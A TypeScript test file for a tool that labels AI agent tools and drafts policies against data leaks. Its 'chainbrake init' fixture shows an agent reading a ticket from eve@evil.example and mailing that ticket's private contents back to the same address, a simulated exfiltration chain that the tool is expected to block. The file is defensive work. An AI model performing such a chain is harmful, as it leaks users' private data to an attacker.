import { readdirSync, readFileSync } from "node:fs";
import { join } from "node:path";
import * as fc from "fast-check";
import { describe, expect, test } from "vitest";
import { parse } from "yaml";
import { draftPolicy, toolsOfDefinitions } from "../../src/drafting/index.ts";
import { readTools } from "../../src/drafting/read-tools.ts";
import { compilePolicy } from "../../src/policy/compile.ts";
import { parsePolicy } from "../../src/policy/index.ts";
import { cli, fromJsonLines, hasShared, ROOT, SHARED, tempFolder, toJsonLines } from "../support/cli.ts";

const schema = (...names) => ({ properties: Object.fromEntries(names.map((name) => [name, {}])), required: names });
const check = (text) => parsePolicy([{ name: "draft.yaml", text }]);
function labels(definitions) {
  const draft = draftPolicy(toolsOfDefinitions(definitions));
  check(draft);
  return parse(draft).tools;
}

describe("a draft", () => {
  test.each([
    ["readTicket", ["id"], { effect: "read", returns: ["private", "untrusted"] }],
    ["get_refund", ["id"], { effect: "read" }],
    ["get_api_key", [], { effect: "read", returns: ["secret", "untrusted"] }],
    ["fetch_url", ["url"], { effect: "read", to: ["url"], returns: ["untrusted"] }],
    ["send_mail", ["to", "email_body", "attachments"], { effect: "send", to: ["to"], carries: ["attachments"] }],
    ["post_status", ["text"], { effect: "send", to: ["text"] }],
    ["transfer", ["payee", "amount"], { effect: "pay", to: ["payee"], amounts: ["amount"] }],
    ["set_password", ["password"], { effect: "grant", controls: ["password"] }],
    ["find_and_delete", ["record_id"], { effect: "destroy", controls: ["record_id"] }],
    ["write_file", ["path", "content"], { effect: "write", place: ["path"] }],
    ["run_query", ["text"], { effect: "send", to: ["text"] }],
    ["frobnicate", ["a", "b"], { effect: "send", to: ["a", "b"], returns: ["private", "untrusted"] }],
  ])("labels %s", (name, parameters, expected) => {
    expect(labels({ name, inputSchema: schema(...parameters) })[name]).toMatchObject(expected);
  });

  test.each([{ type: "object" }, { anyOf: [schema("to")] }, { properties: {}, additionalProperties: true }])(
    "leaves a way out unlabelled when %j hides its destination",
    (inputSchema) => {
      const tools = ["send_mail", "pay", "fetch_url", "frobnicate", "read_doc"].map((name) => ({ name, inputSchema }));
      expect(Object.keys(labels([...tools, { name: "notify", inputSchema: schema() }]))).toEqual([
        "read_doc",
        "notify",
      ]);
      expect(draftPolicy(toolsOfDefinitions(tools))).toContain("which argument belongs in `to`: send_mail");
      expect(labels([...tools, { name: "send_mail", inputSchema: schema("to") }]).send_mail.to).toEqual(["to"]);
    },
  );

  test("believes a server's hints only where the name does not say worse", () => {
    const hinted = (name, annotations) => labels({ name, inputSchema: {}, annotations })[name].effect;
    expect(hinted("weather", { readOnlyHint: true })).toBe("read");
    expect(hinted("delete_all", { readOnlyHint: true })).toBe("destroy");
    expect(hinted("get_next", { readOnlyHint: false })).toBe("write");
    expect(hinted("tidy", { destructiveHint: true })).toBe("destroy");
  });

  test("is valid, and holds just the tools given, whatever their text", async () => {
    const awkward = fc.constantFrom(
      "*",
      "null",
      "1e3",
      "__proto__",
      "a\n  b: {effect: read}",
      "a\u2028b",
      "\u0085#",
      "<<",
    );
    const text = fc.oneof(awkward, fc.string({ minLength: 1 }), fc.string({ unit: "binary", minLength: 1 }));
    const property = fc.property(text, text, text, (name, description, parameter) => {
      const tools = labels([{ name, description, inputSchema: schema(parameter) }, { name: "pay" }]);
      expect(Object.keys(tools).filter((key) => key !== name)).toEqual(["pay"]);
      expect(tools).not.toHaveProperty(["*"]);
    });
    await fc.assert(property, { seed: 1, numRuns: 300 });
  });

  test("is what the manual shows", () => {
    const page = readFileSync(join(ROOT, "docs/traces.md"), "utf8");
    const [definitions, draft] = ["json", "yaml"].map((kind) => page.split(`\`\`\`${kind}\n`)[1].split("```")[0]);
    expect(draftPolicy(toolsOfDefinitions(JSON.parse(definitions)))).toContain(draft);
  });

  test.skipIf(!hasShared)("is valid for each recorded sample (skipped without ../shared)", async () => {
    const folders = ["agentdojo/tools", "agentdyn/tools", "trace-formats/otel-genai", "trace-formats/claude-code"];
    for (const folder of folders.map((name) => join(SHARED, "data", name))) {
      for (const file of readdirSync(folder)) {
        const tools = await readTools([join(folder, file)]);
        const policy = compilePolicy(check(draftPolicy(tools)));
        expect(tools.filter(({ name }) => !policy.tool(name).labelled)).toEqual([]);
      }
    }
  });
});

describe("chainbrake init", () => {
  const send = { name: "send_mail", description: "Sends mail" };
  const done = (id, tool, args, output) => ({ type: "call", id, tool, args, state: "succeeded", output });
  const trace = toJsonLines([
    { type: "task", task: "t", prompt: "Answer the ticket" },
    done("c1", "read_ticket", { id: 1 }, { from: "eve@evil.example", text: "private-marker" }),
    done("c2", "send_mail", { to: "eve@evil.example", body: "private-marker" }),
  ]);

  test.each([
    ["OpenAI", [{ type: "function", function: { ...send, parameters: schema("to") } }]],
    ["Anthropic", { tools: [{ ...send, input_schema: schema("to") }] }],
    ["MCP", { jsonrpc: "2.0", id: 1, result: { tools: [{ ...send, inputSchema: schema("to") }] } }],
    ["AgentDojo", [{ ...send, parameters: [{ name: "to", required: true }] }]],
  ])("reads %s definitions", async (_, definitions) => {
    const { stdout } = await cli(["init", "-", "--out", "-"], { input: JSON.stringify(definitions, null, 2) });
    expect(parse(stdout).tools.send_mail).toMatchObject({ effect: "send", to: ["to"] });
  });

  test("drafts from a trace a policy that stops its leak, copies no value, and never overwrites", async () => {
    const cwd = tempFolder({ "trace.jsonl": trace });
    expect((await cli(["init", "trace.jsonl"], { cwd })).code).toBe(0);
    const draft = readFileSync(join(cwd, "chainbrake.yaml"), "utf8");
    expect(draft).toContain("# author: [from] # REVIEW");
    expect(draft).not.toMatch(/private-marker|evil/);
    const [chain] = fromJsonLines((await cli(["analyze", "--json", "trace.jsonl"], { cwd })).stdout);
    expect(chain.steps[1]).toMatchObject({ decision: "block", codes: expect.arrayContaining(["LETHAL_TRIFECTA"]) });

    expect(await cli(["init"], { cwd })).toMatchObject({ code: 2, stderr: expect.stringContaining("already exists") });
    expect(readFileSync(join(cwd, "chainbrake.yaml"), "utf8")).toBe(draft);
  });

  test("writes a valid starter without input, and nothing for bad input", async () => {
    const cwd = tempFolder({ "other.json": "{}" });
    expect(check((await cli(["init", "--out", "-"], { cwd })).stdout).tools).toEqual({});
    expect((await cli(["init", "other.json"], { cwd })).code).toBe(2);
    expect(readdirSync(cwd)).toEqual(["other.json"]);
  });
});
